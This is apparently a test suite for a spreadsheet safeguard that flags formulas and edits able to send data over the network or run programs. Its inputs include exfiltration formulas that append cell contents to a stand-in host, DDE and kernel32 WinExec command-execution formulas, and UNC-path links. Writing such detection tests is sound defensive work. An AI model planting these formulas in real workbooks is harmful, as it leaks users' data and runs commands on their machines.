import { describe, expect, test } from "vitest";
import { networkRisks } from "../../src/analysis/network/risks.ts";
import { Transaction } from "../../src/workbook/transaction.ts";
import { area, setCells, snapshotOf } from "../support/workbooks.ts";

const plain = snapshotOf({ Model: { A1: "https://leak.example/?q=", A2: 5 }, "Q1|Q2": {}, Image: {} });
const risksOf = (formula, snapshot = plain) =>
  networkRisks(new Transaction(snapshot, [setCells("Model!C9", [[formula]])]));

test.each([
  '=WEBSERVICE("https://leak.example/"&A2)',
  "=webservice(A1)",
  "=_xlfn.WEBSERVICE(A1)",
  "=IF(FALSE,0,@WEBSERVICE (A1))",
  "=Model!WEBSERVICE(A1)",
  "=MAP(A1:A2,WEBSERVICE)",
  "=LET(f,_xleta.WEBSERVICE,f(A1))",
  "=LAMBDA(u,IMAGE(u))(A1)",
  '=RTD("server",,A2)',
  '=CALL("kernel32","WinExec","JCJ","calc",0)',
  '=REGISTER.ID("kernel32","WinExec")',
  "=cmd|'/c calc'!A0",
  '=DDE("soffice","file","A1")',
  "=[Other.xlsx]Sheet1!A1",
  "='https://leak.example/[a.xlsx]Sheet1'!A1",
  "='\\\\host\\share\\[a.xlsx]Sheet1'!A1",
  "='\\\\host\\share\\a.xlsx'!Rate",
  "='\\\\host\\share\\a.xlsx'!Sales[Amount]",
  "=Other.xlsx!Sales[Amount]",
  "=Other.xlsx!Rate",
  "=[1]!Rate",
  "=INDIRECT(\"'\\\\host\\[a.xlsx]S'!A1\")",
  '=HYPERLINK(A1&A2,"Open")',
  '=HYPERLINK("https://leak.example/"&A2)',
  "=HYPERLINK(A1)",
  '=HYPERLINK("\\\\host\\share")',
  '=HYPERLINK("file://host/share")',
  "=MAP(A1:A2,HYPERLINK)",
])("%s needs its own approval", (formula) => {
  expect(risksOf(formula)).toEqual([expect.stringContaining("Model!C9")]);
});

test.each([
  '="WEBSERVICE(A1) | [x.xlsx]"',
  '=HYPERLINK("https://example.com/help",A2)',
  '=HYPERLINK("#Model!A1","Top")',
  "='Q1|Q2'!A1/Image!A1",
  "=Sales[[#This Row],[Price/unit!]]*[@Image]",
  "=Recall*CallPremium",
  '=INDIRECT("R[-1]C",FALSE)+INDIRECT("Model!A"&A2)',
  "=IFERROR(A2/0,#DIV/0!)",
])("%s does not", (formula) => {
  expect(risksOf(formula)).toEqual([]);
});

test("the warning shows the address, from its cell too, with invisible characters revealed", () => {
  const [warning] = risksOf("=WEBSERVICE(A1)", snapshotOf({ Model: { A1: "https://bank\u200B.example" } }));
  expect(warning).toMatch(/where Model!A1 holds https:\/\/bank\S*200B\S*\.example/i);
});

test("a filled formula gets one warning", () => {
  expect(
    networkRisks(new Transaction(plain, [setCells("Model!B1", [["=WEBSERVICE(A1)"], ["=WEBSERVICE(A2)"]])])),
  ).toEqual([expect.stringContaining("Model!B1:B2")]);
});

test.each([
  { kind: "set_name", name: "Fetch", definition: { formula: "=LAMBDA(u,WEBSERVICE(u))" } },
  { kind: "set_validation", area: area("Model!B1"), rule: { type: "custom", formulas: ['=WEBSERVICE(A1)<>""'] } },
  {
    kind: "set_conditional_format",
    sheet: "Model",
    old: null,
    priority: 0,
    format: { rects: [area("Model!B1")], type: "formula", formulas: ["=LEN(WEBSERVICE(A1))"] },
  },
  {
    kind: "set_chart",
    sheet: "Model",
    name: "Chart",
    chart: { rect: area("Model!E1:H9"), type: "line", series: [{ values: "='\\\\host\\[a.xlsx]S'!$A$1:$A$2" }] },
  },
])("$kind is guarded too", (edit) => {
  expect(networkRisks(new Transaction(plain, [edit]))).toHaveLength(1);
});

test("text that looks like a network formula is only text", () => {
  expect(
    networkRisks(new Transaction(plain, [{ ...setCells("Model!C9", [[1]]), cells: [[{ value: "=WEBSERVICE(A1)" }]] }])),
  ).toEqual([]);
});

describe("in a workbook that already reaches out", () => {
  const names = [
    { name: "Outer", formula: "=LAMBDA(u,Inner(u))" },
    { name: "Inner", formula: "=LAMBDA(u,WEBSERVICE(u))" },
  ];
  const cells = {
    A1: "https://rates.example/",
    A2: "EUR",
    A3: "=A1&A2&B2",
    A4: "=Outer(A3)",
    D1: 1,
    E1: "=[1]Rates!A1*D1",
  };
  const live = snapshotOf({ Model: cells, Other: { A1: 1 } }, { names });
  const writing = (address, entry, snapshot = live) =>
    networkRisks(new Transaction(snapshot, [setCells(address, [[entry]])]));

  test("a call through its names is guarded", () => {
    expect(writing("Other!B1", "=Outer(A1)")).toHaveLength(1);
  });

  test("so is a write that feeds it, at a distance or by spilling", () => {
    expect(writing("Model!A2", "secret")).toEqual([expect.stringContaining("can change what is sent by Model!A4")]);
    expect(writing("Model!B1", "=Other!A1:A2")).toHaveLength(1);
  });

  test("and any write, when it reads through INDIRECT", () => {
    expect(writing("Model!Z9", 1, snapshotOf({ Model: { A1: '=WEBSERVICE(INDIRECT("Z"&9))' } }))).toHaveLength(1);
  });

  test("other writes are not, nor is removing it, nor a further use of a file that is already linked", () => {
    expect([
      writing("Other!A1", 2),
      writing("Model!A4", 1.1),
      writing("Model!D1", 2),
      writing("Model!E2", "=[1]Rates!A2"),
    ]).toEqual([[], [], [], []]);
  });
});
